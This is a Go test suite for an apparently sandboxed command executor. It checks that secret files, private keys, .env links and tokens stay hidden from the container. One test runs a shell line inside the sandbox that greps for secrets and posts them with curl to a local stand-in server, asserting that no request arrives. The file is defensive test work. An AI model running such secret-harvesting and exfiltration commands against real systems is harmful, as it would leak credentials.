package suite

import (
	"errors"
	"os"
	"strings"

	"understudy/executor"
	. "understudy/internal/dev/testkit"
)

// pem is what a scanner takes for a private key.
const pem = "-----BEGIN OPENSSH PRIVATE KEY-----\nSECRETSECRETSECRETSECRET\n-----END OPENSSH PRIVATE KEY-----\n"

// readable lists the files with a secret that the container can read in its root.
func (r *rig) readable() string {
	r.Helper()
	return r.sh(`grep -Rls SECRET . | LC_ALL=C sort`)
}

func secretsAreKnownByContentAndByLink(r *rig) {
	NeedPrograms(r, "git")
	Tree{
		"testdata/tls.key": pem, "tracked.txt": pem, ".envrc": "SECRET", "internal/secrets/vault.go": "SECRET", "internal/secrets/db.txt": "SECRET",
		".env": Link + "env/current", "env/current": Link + "dev", "env/dev": "SECRET", ".aws": Link + "cloud", "cloud/credentials": "SECRET",
	}.Write(r, r.root)
	Shell(r, r.root, `git init -q; git add .`)
	r.start(Tree{
		"deploy": pem, "testdata/new.key": "SECRET", "sub/.envrc": "SECRET", "node_modules/a/secrets/key.pem": pem, "notes": "plain",
		"mail/.npmrc": Link + "../npm", "npm": "_authToken=SECRET",
	})
	const shown = "./.envrc\n./internal/secrets/vault.go\n./node_modules/a/secrets/key.pem\n./testdata/tls.key\n./tracked.txt\n"
	Equal(r, r.readable(), shown)
	r.sh(`echo mine | tee deploy env/dev cloud/.envrc; mkdir -p pkg/secrets; echo code >pkg/secrets/a.go`)
	Equal(r, written(r.diff()), Tree{"cloud/.envrc": "mine\n", "pkg": Folder, "pkg/secrets": Folder, "pkg/secrets/a.go": "code\n"})

	r.start(Tree{"notes": pem}) // in place, which moves no folder's time
	Equal(r, r.readable(), shown)
	Shell(r, r.root, `git rm -q --cached tracked.txt .envrc`)
	r.start(nil)
	Equal(r, r.readable(), "./internal/secrets/vault.go\n./node_modules/a/secrets/key.pem\n./testdata/tls.key\n")
}

func scriptsOnPathComeWithoutTokens(r *rig) {
	if r.inImage() {
		return // it has none of the host's programs
	}
	home := Dir(r)
	Tree{
		"bin/tool": Executable + "echo works", "bin/mine": Executable + "curl -u SECRET", "bin/private/notes": "SECRET",
		"bin/open": Executable + "# SECRET\nexport GH=ghp_" + strings.Repeat("a1", 18), "elsewhere/env": "SECRET",
	}.Write(r, home)
	Shell(r, home, `cp /bin/true bin/compiled; chmod 700 bin/mine bin/private bin/compiled`)
	r.setHome(home)
	r.Setenv("PATH", home+"/bin:/usr/bin:/bin")
	r.spec.Mounts = []string{home + "/elsewhere"}
	r.start(Tree{".env": Link + home + "/elsewhere/env"})
	Equal(r, r.sh(`compiled; sh ~/bin/tool; ls ~/bin; ! grep -Rs SECRET ~`), "works\ncompiled\ntool\n")
}

// trigger calls do at the first write.
type trigger struct {
	strings.Builder
	do func()
}

func (t *trigger) Write(p []byte) (int, error) {
	if t.Len() == 0 {
		t.do()
	}
	return t.Builder.Write(p)
}

func aSecretMadeDuringACommandGoesNowhere(r *rig) {
	NeedPrograms(r, "curl")
	server := r.serve("127.0.0.2")
	r.spec.Hosts = r.hosts(server.address)
	Tree{"dir/old": "", "plain": "x", ".env.local": "SECRET", "ignored/a": ""}.Write(r, r.root)
	for _, late := range []string{
		`printf SECRET >.env`, `mkdir -p new/deep; printf SECRET >new/deep/a.key`, `printf %s "$1" >plain`, `mv dir moved; printf %s "$1" >moved/old`,
		`ln .env.local notes`, `ln -s ignored/b prod.env; printf SECRET >ignored/b`, `printf _authToken=SECRET >.npmrc`,
	} {
		r.start(nil)
		out := &trigger{do: func() { Shell(r, r.root, late+"; touch made", pem) }}
		_, err := r.box.Run(r.Context(), executor.Command{Dir: r.root, Stdout: out, Stderr: out, Argv: []string{"sh", "-c", `echo ready
			for i in $(seq 30); do [ -e made ] || sleep 0.01; done
			if grep -Rsh SECRET . >/tmp/found; then cp /tmp/found copy; curl -s --data-binary @copy "$0"; cat copy; fi`, server.address}})
		Equal(r, out.String(), "ready\n")
		Equal(r, server.requests.Load(), 0)
		if r.kind.Staging == executor.Copy { // it has the files as they were
			Check(r, err)
			Equal(r, written(r.diff()), Tree{})
		} else {
			WantError(r, err, "was made on the host while it ran")
			diff, err := r.box.Changes(r.Context(), executor.DiffOptions{})
			if exposed := errors.As(err, new(*executor.ExposedError)); !exposed && len(diff.Entries) > 0 {
				r.Fatalf("%s: it staged %v", late, diff.Entries)
			}
		}
		Check(r, os.Remove(r.root+"/made"))
	}
}

func workFromBeforeASecretIsKept(r *rig) {
	r.start(Tree{"a": "old", "b": "old", ".env": "SECRET"})
	r.sh(`printf new | tee a b`)
	Shell(r, r.root, `printf MORE >>.env; mkdir -p src/deep; echo plain | tee src/deep/c >log`)
	r.sh(`true`) // none of that is a new secret
	Tree{"b": pem}.Write(r, r.root)
	if _, err := r.box.ReadFile(r.Context(), r.root+"/a", 100); r.kind.Staging == executor.Overlay {
		WantError(r, err, "b, which the container must not have")
	}
	Equal(r, written(r.diff()), Tree{"a": "new"})
}
